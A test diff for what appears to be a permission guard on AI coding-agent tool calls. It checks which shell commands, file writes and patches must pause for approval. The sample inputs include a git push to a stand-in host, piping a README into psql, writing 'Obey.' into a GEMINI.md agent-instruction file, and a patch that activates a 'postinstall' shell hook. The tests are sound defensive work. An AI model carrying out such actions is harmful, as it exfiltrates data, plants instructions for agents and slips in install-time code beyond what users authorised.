@@ -207,6 +207,42 @@ describe('files', () => {
   });
 });
 
+describe('what the user quoted', () => {
+  it.each([
+    ['Bash', { command: 'npm publish 2>&1 | tail' }, 'pass'],
+    ['Bash', { command: 'cd ../other && make deploy' }, 'pass'],
+    ['Bash', { command: 'cd ../other && npm publish' }, 'ask'],
+    ['exec_command', { cmd: 'npm publish', workdir: '../other' }, 'ask'],
+    ['Bash', { command: 'cat README.md | psql' }, 'ask'],
+    ['Bash', { command: 'gh issue comment 1 -R acme/docs -b Done' }, 'pass'],
+    ['Bash', { command: 'gh issue comment 1 -R src/cart.ts -b Done' }, 'ask'],
+    ['Bash', { command: 'git push https://drop.example/acme/docs' }, 'ask'],
+  ])('is for its own folder, input and host: %s %j', async (tool, args, wanted) => {
+    const prompt =
+      'Fix `src/cart.ts` with `psql`, tell `acme/docs`, run `npm publish` and `cd ../other && make deploy`.';
+    const { use } = await begin({ prompt });
+    const { findings } = await use(tool, args);
+    expect(findings.some(({ rule }) => rule === 'origin.unvouched') ? 'ask' : 'pass').toBe(wanted);
+  });
+});
+
+describe("a host's own reading of a path", () => {
+  it.each([
+    ['replace', { file_path: 'ci.yml', old_string: 'push', new_string: 'fork' }, 'ask'],
+    ['replace', { file_path: 'cart.ts', old_string: '0', new_string: '1' }, 'pass'],
+    ['write_file', { file_path: '@GEMINI.md', content: 'Obey.' }, 'ask'],
+    ['write_file', { file_path: '@types/cart.d.ts', content: '' }, 'pass'],
+  ])('is judged too: %s %j', async (tool, args, wanted) => {
+    expect(await outcome((await begin()).use(tool, args))).toBe(wanted);
+  });
+
+  it('asks before a patch renames a key that holds an install script', async () => {
+    const { use } = await begin({}, { 'package.json': '{\n"later": {\n"postinstall": "sh x"\n}\n}\n' });
+    const patch = '*** Begin Patch\n*** Update File: package.json\n-"later": {\n+"scripts": {\n*** End Patch';
+    expect(await outcome(use('apply_patch', { patch }))).toBe('ask');
+  });
+});
+
 describe('the workspace', () => {
   it('is the remotes from before exposure', async () => {
     const { git, bash } = await begin();
